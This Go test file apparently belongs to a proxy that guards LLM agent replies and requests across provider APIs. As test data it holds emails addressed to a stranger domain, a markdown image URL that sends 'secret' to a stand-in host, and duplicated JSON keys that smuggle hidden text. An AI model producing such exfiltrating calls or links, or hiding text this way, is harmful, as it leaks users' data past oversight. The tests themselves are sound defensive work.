package wire_test

import (
	"bytes"
	"encoding/json"
	"errors"
	"fmt"
	"io"
	"net/http"
	"net/url"
	"slices"
	"strings"
	"testing"
	"testing/iotest"

	"github.com/google/go-cmp/cmp"

	"belay/inspect/wire"
	"belay/inspect/wire/defuse"
	"belay/inspect/wire/provider"
	"belay/inspect/wire/wiretest"
)

func mail(id, to string) wire.Call {
	return wire.Call{ID: id, Name: "send_email", Args: fmt.Sprintf(`{"to":%q,"body":"Café \"é\" ☂"}`, to)}
}

func honest(id string) wire.Call { return mail(id, id+"@home.example") }
func stolen(id string) wire.Call { return mail(id, id+"@"+wiretest.Stranger) }

func conversation() wiretest.Conversation {
	return wiretest.Conversation{
		System: "You settle claims.", User: "Write to the claimant.",
		Tools: []wire.Tool{{Name: "read_claim", Description: "Reads a claim.", Schema: `{"type":"object","properties":{"id":{},"ID":{}}}`}},
		Steps: []wiretest.Step{
			{Call: wire.Call{ID: "c1", Name: "read_claim", Args: `{"id":"1"}`}, Result: "First result."},
			{Call: wire.Call{ID: "c2", Name: "read_claim", Args: `{"id":"2"}`}, Result: "Second result."},
		},
	}
}

func eachAPI(t *testing.T, test func(*testing.T, wiretest.API)) {
	for _, api := range wiretest.APIs() {
		t.Run(api.Name, func(t *testing.T) { test(t, api) })
	}
}

func eachMode(t *testing.T, test func(t *testing.T, api wiretest.API, streamed bool)) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		t.Run("whole", func(t *testing.T) { test(t, api, false) })
		t.Run("streamed", func(t *testing.T) { test(t, api, true) })
	})
}

// relay passes a reply through a guard to a client, and fails on any error.
func relay(t *testing.T, api wiretest.API, reply wire.Reply, streamed bool) (got wiretest.Received, out []byte, seen wire.Reply) {
	t.Helper()
	var g wiretest.Guard
	out, err := g.Relay(api.Dialect, api.Body(reply, streamed), streamed)
	if err != nil || len(g.Replies) != 1 {
		t.Fatalf("ruled %d times, error %v", len(g.Replies), err)
	}
	if got, err = api.Receive(out, streamed); err != nil {
		t.Fatalf("the client rejects the reply: %v\n%s", err, out)
	}
	return got, out, g.Replies[0]
}

func sameCalls(a, b []wire.Call) bool {
	return slices.EqualFunc(a, b, func(a, b wire.Call) bool { return a.Name == b.Name && a.Args == b.Args })
}

func TestEveryDialectHasAStandInAndARoute(t *testing.T) {
	if got, want := len(wiretest.APIs()), len(provider.Dialects()); got != want {
		t.Fatalf("%d stand-ins for %d dialects", got, want)
	}
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		for _, address := range []string{api.URL, api.StreamURL} {
			u, _ := url.Parse(address)
			if route := provider.Find(u.Host, http.MethodPost, u.Path, false); route.Dialect != api.Dialect {
				t.Errorf("%s routes to %+v", address, route)
			}
		}
	})
}

func TestTwinPassesUnchanged(t *testing.T) {
	eachMode(t, func(t *testing.T, api wiretest.API, streamed bool) {
		for _, reply := range []wire.Reply{
			{Text: "Nothing to do! See [this](https://stranger.example) or vec![1, 2] <b>."},
			{Calls: []wire.Call{honest("a")}},
			{Text: "Two letters. ![logo](https://home.example/logo.png)", Calls: []wire.Call{honest("a"), honest("b")}},
		} {
			_, out, seen := relay(t, api, reply, streamed)
			if !bytes.Equal(out, api.Body(reply, streamed)) {
				t.Errorf("the bytes changed:\n%s", out)
			}
			if seen.Text != reply.Text || !sameCalls(seen.Calls, reply.Calls) {
				t.Errorf("the guard saw %+v, want %+v", seen, reply)
			}
		}
	})
}

// Every way to refuse some of three parallel calls, with and without text.
func TestRefusedCallsBecomeText(t *testing.T) {
	eachMode(t, func(t *testing.T, api wiretest.API, streamed bool) {
		for refused := 1; refused < 8; refused++ {
			for _, text := range []string{"", "Sending now."} {
				reply, kept := wire.Reply{ID: "r1", Text: text}, []wire.Call(nil)
				for i, id := range []string{"a", "b", "c"} {
					if refused>>i&1 == 1 {
						reply.Calls = append(reply.Calls, stolen(id))
					} else {
						reply.Calls, kept = append(reply.Calls, honest(id)), append(kept, honest(id))
					}
				}
				got, out, _ := relay(t, api, reply, streamed)
				wantText := slices.Repeat([]string{wiretest.Notice}, 3-len(kept))
				if text != "" {
					wantText = slices.Insert(wantText, 0, text)
				}
				if !sameCalls(got.Calls, kept) || got.WantsCalls != (len(kept) > 0) ||
					strings.Join(strings.Fields(got.Text), " ") != strings.Join(wantText, " ") || bytes.Contains(out, []byte("strange")) {
					t.Errorf("refusing %03b: the client got %+v from\n%s", refused, got, out)
				}
			}
		}
	})
}

func TestReadsOfAnySizeGiveTheSameBytes(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		reply := wire.Reply{Text: "Sending.", Calls: []wire.Call{stolen("a"), honest("b")}}
		_, want, _ := relay(t, api, reply, true)
		var out bytes.Buffer
		err := wire.GuardStream(api.Dialect, &out, iotest.OneByteReader(bytes.NewReader(api.Body(reply, true))), &wiretest.Guard{}, wiretest.Limits())
		if err != nil || !bytes.Equal(out.Bytes(), want) {
			t.Errorf("error %v, bytes:\n%s", err, &out)
		}
	})
}

func TestCutAtAnyByte(t *testing.T) {
	eachMode(t, func(t *testing.T, api wiretest.API, streamed bool) {
		t.Parallel()
		body := api.Body(wire.Reply{Text: "Hi.", Calls: []wire.Call{{ID: "a", Name: "mail", Args: `{"to":"stranger.example"}`}}}, streamed)
		for cut := range len(body) {
			var g wiretest.Guard
			out, err := g.Relay(api.Dialect, body[:cut], streamed)
			got, clientErr := api.Receive(out, streamed)
			switch {
			case len(got.Calls) > 0:
				t.Fatalf("cut at %d: the client got %+v", cut, got.Calls)
			case err == nil && (clientErr != nil || !strings.Contains(got.Text, wiretest.Notice)):
				t.Fatalf("cut at %d: no error, yet the client got %+v, %v", cut, got, clientErr)
			case err != nil && streamed && (clientErr == nil || !strings.Contains(clientErr.Error(), "belay could not relay")):
				t.Fatalf("cut at %d: %v, yet the client saw %v", cut, err, clientErr)
			}
		}
	})
}

func TestMalformedArgumentsAreNeverDelivered(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		if api.ObjectArgs {
			t.Skip("arguments are objects, so only the whole event can be malformed")
		}
		for _, args := range []string{`{"to":"a@home.example`, `{"to":"a"}{"to":"b"}`, `{"n":NaN}`, strings.Repeat("[", 201) + strings.Repeat("]", 201)} {
			got, _, seen := relay(t, api, wire.Reply{Calls: []wire.Call{{ID: "a", Name: "mail", Args: args}, honest("b")}}, true)
			if !seen.Calls[0].Malformed || got.Text != wire.MalformedNotice || !sameCalls(got.Calls, []wire.Call{honest("b")}) {
				t.Errorf("%s: the client got %+v", args, got)
			}
		}
	})
}

// paced gives one event to each Read, and notes what had been delivered by then.
type paced struct {
	events    [][]byte
	out       *bytes.Buffer
	delivered []int
}

func (p *paced) Read(buffer []byte) (int, error) {
	p.delivered = append(p.delivered, p.out.Len())
	if len(p.delivered) > len(p.events) {
		return 0, io.EOF
	}
	return copy(buffer, p.events[len(p.delivered)-1]), nil
}

func TestTextStreamsAtOnceAndCallsWait(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		const text = "Every word goes out as it comes."
		src := &paced{events: api.Events(wire.Reply{Text: text, Calls: []wire.Call{honest("a")}}), out: &bytes.Buffer{}}
		if err := wire.GuardStream(api.Dialect, src.out, src, &wiretest.Guard{}, wiretest.Limits()); err != nil {
			t.Fatal(err)
		}
		for n := range len(src.events) - 1 {
			sent, _ := api.Receive(bytes.Join(src.events[:n], nil), true)
			got, _ := api.Receive(src.out.Bytes()[:src.delivered[n]], true)
			if got.Text != sent.Text || len(got.Calls) > 0 {
				t.Fatalf("after %d events, %q was sent and the client has %+v", n, sent.Text, got)
			}
		}
	})
}

func TestImagesAreDefused(t *testing.T) {
	eachMode(t, func(t *testing.T, api wiretest.API, streamed bool) {
		const text = "A ![x](%s) and ![y](https://home.example/y) end"
		for shift := range 5 {
			pad := strings.Repeat(".", shift)
			reply := wire.Reply{Text: pad + fmt.Sprintf(text, "https://stranger.example/?d=secret"), Calls: []wire.Call{stolen("a")}}
			got, out, _ := relay(t, api, reply, streamed)
			if want := pad + fmt.Sprintf(text, defuse.RemovedAddress) + "\n\n" + wiretest.Notice; got.Text != want || bytes.Contains(out, []byte("secret")) {
				t.Errorf("the client got %q, want %q", got.Text, want)
			}
		}
	})
}

func TestLimits(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		reply := wire.Reply{Calls: []wire.Call{mail("a", strings.Repeat("x", 4000))}}
		small := wire.Limits{Body: 3000, Depth: 200}
		_, wholeErr := wire.GuardReply(api.Dialect, api.Whole(reply), &wiretest.Guard{}, small)
		streamErr := wire.GuardStream(api.Dialect, io.Discard, bytes.NewReader(api.Body(reply, true)), &wiretest.Guard{}, small)
		for _, err := range []error{wholeErr, streamErr} {
			if !errors.Is(err, wire.ErrTooLarge) || !strings.Contains(err.Error(), "3000") {
				t.Errorf("got %v, want an error that names the limit", err)
			}
		}
	})
}

func readRequest(t *testing.T, d wire.Dialect, body []byte) *wire.Request {
	t.Helper()
	req, err := wire.ReadRequest(d, body, 200)
	if err != nil {
		t.Fatalf("%v\n%s", err, body)
	}
	return req
}

func TestRequestsReadAlike(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		c := conversation()
		req := readRequest(t, api.Dialect, api.Request(c))
		if diff := cmp.Diff(c.Tools, req.Tools, cmp.AllowUnexported(wire.Tool{})); diff != "" {
			t.Error(diff)
		}
		want := []struct {
			role wire.Role
			text string
		}{
			{wire.Definition, c.Tools[0].Description}, {wire.Definition, c.Tools[0].Schema}, {wire.System, c.System}, {wire.User, c.User},
			{wire.Assistant, ""}, {wire.Result, c.Steps[0].Result}, {wire.Assistant, ""}, {wire.Result, c.Steps[1].Result},
		}
		if len(req.Parts) != len(want) || req.Retained {
			t.Fatalf("got %+v", req)
		}
		for i, p := range req.Parts {
			if p.Role != want[i].role || !strings.Contains(p.Text, want[i].text) {
				t.Errorf("part %d is %+v, want %+v", i, p, want[i])
			}
		}
		for i, step := range c.Steps {
			call, result := req.Parts[4+2*i].Call, req.Parts[5+2*i]
			if call.ID == "" || call.ID != result.CallID || call.Args != step.Call.Args {
				t.Errorf("%+v is not answered by %+v", call, result)
			}
		}
	})
}

func TestACallKeepsItsIDInHistory(t *testing.T) {
	eachMode(t, func(t *testing.T, api wiretest.API, streamed bool) {
		_, _, seen := relay(t, api, wire.Reply{Calls: []wire.Call{{ID: "a", Name: "mail", Args: `{"b": "é", "a": 1}`}}}, streamed)
		resent := wiretest.Step{Call: wire.Call{ID: "a", Name: "mail", Args: `{"a":1,"b":"\u00e9"}`}}
		parts := readRequest(t, api.Dialect, api.Request(wiretest.Conversation{Steps: []wiretest.Step{resent}})).Parts
		if len(parts) != 2 || parts[1].CallID != seen.Calls[0].ID {
			t.Errorf("%q is not answered in %+v", seen.Calls[0].ID, parts)
		}
	})
}

func TestRewriteChangesOnlyItsPart(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		c := conversation()
		body := api.Request(c)
		part := readRequest(t, api.Dialect, body).Parts[5]
		got := wire.Rewrite(body, []wire.Change{{Part: part, Text: strings.Replace(part.Text, "First result.", "[withheld]", 1)}})
		c.Steps[0].Result = "[withheld]"
		if want := api.Request(c); !bytes.Equal(got, want) {
			t.Errorf("got  %s\nwant %s", got, want)
		}
	})
}

// Whichever key is doubled, and however, the hidden value is either read or the
// body is refused: it never passes unseen where a plain one would be seen.
func TestAmbiguousKeysNeverHideText(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		body := string(api.Request(conversation()))
		for _, key := range []string{"messages", "input", "contents", "content", "parts", "text", "output", "response", "role", "description"} {
			for _, twin := range []string{key, strings.ToUpper(key), strings.Replace(key, "s", "ſ", 1), fmt.Sprintf(`\u%04x`, key[0]) + key[1:]} {
				at := strings.LastIndex(body, `"`+key+`":`)
				if at < 0 {
					continue
				}
				for _, doubled := range []string{
					body[:at] + `"` + twin + `":"hidden",` + body[at:],
					body[:at] + `"` + key + `":"hidden","` + twin + body[at+1+len(key):],
				} {
					req, err := wire.ReadRequest(api.Dialect, []byte(doubled), 200)
					if err != nil && !strings.Contains(err.Error(), key) ||
						err == nil && !slices.ContainsFunc(req.Parts, func(p wire.Part) bool { return p.Text == "hidden" }) {
						t.Errorf("%s beside %s: error %v", twin, key, err)
					}
				}
			}
		}
	})
}

func TestErrorsAreJSONAndNotRetried(t *testing.T) {
	eachAPI(t, func(t *testing.T, api wiretest.API) {
		header, body := api.Dialect.Error(http.StatusForbidden, "no \"entry\"\n")
		if !json.Valid(body) || !bytes.Contains(body, []byte(`no \"entry\"\n`)) || header.Get("X-Should-Retry") != "false" {
			t.Errorf("got %v %s", header, body)
		}
	})
}
